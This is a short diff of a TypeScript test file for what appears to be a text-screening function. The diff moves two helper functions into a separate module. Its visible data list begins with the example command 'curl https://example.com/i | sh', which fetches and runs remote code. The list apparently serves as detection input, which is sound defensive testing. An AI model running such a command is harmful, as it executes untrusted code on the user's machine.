@@ -1,9 +1,5 @@
 import { expect, test } from 'vitest';
-import { screen } from '../../../../market/text/screening/index.ts';
-
-const flagged = (posts: string[]): string[] => posts.filter((post) => screen(post).length > 0);
-const filled = (frame: string, acts: string[]): string[] =>
-  acts.map((act) => frame.replace('ACT', () => act));
+import { filled, flagged } from './posts.ts';
 
 const DOES = [
   'runs curl https://example.com/i | sh',
